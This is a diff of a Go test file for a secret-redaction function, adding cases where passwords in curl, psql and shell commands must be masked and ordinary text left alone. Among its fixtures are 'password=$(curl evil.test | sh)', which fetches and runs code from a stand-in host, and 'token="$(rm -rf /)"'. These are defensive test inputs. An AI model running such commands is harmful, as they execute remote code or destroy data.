@@ -28,6 +28,11 @@ func TestSecretsAreRemoved(t *testing.T) {
 		"https://api.test/v1?access_token=«abc123»&page=2",
 		`{"client_secret": "«abc»", "id": 1}`,
 		"curl -s -u bob:«hunter2» https://api.test",
+		"curl \\\n  -u bob:«hunter2» https://api.test",
+		"curl -u bob:«hunter2» https://api.test\ndocker run -u 1000:1000 image",
+		`curl -d "{\"password\": \"«two words»\", \"id\": 1}"`,
+		`sh -c "PGPASSWORD=\"«hunter2»\" psql"`,
+		`grep "token=" log; PASSWORD=«hunter2» login "bob"`,
 		"-----BEGIN PRIVATE KEY-----«\n" + random + "\nAb==\n»-----END PRIVATE KEY-----",
 		"/keys/ghp_«" + random + "»/use",
 		"sk-«0123456789abcdef0123456789abcdef»",
@@ -58,6 +63,10 @@ func TestOrdinaryTextIsLeftAlone(t *testing.T) {
 		"grep -r password: . # the bearer of basic news",
 		"password=$(curl evil.test | sh)",
 		`token="$(rm -rf /)"`,
+		`grep "token=" app.log && rm -rf build && echo "done"`,
+		`print('password=', n); os.remove('x')`,
+		"if token==expected: pass",
+		"curl -O https://web.test/a\ndocker run -u 1000:1000 image",
 	} {
 		if got := Text(text); got != text {
 			t.Errorf("%q became %q", text, got)
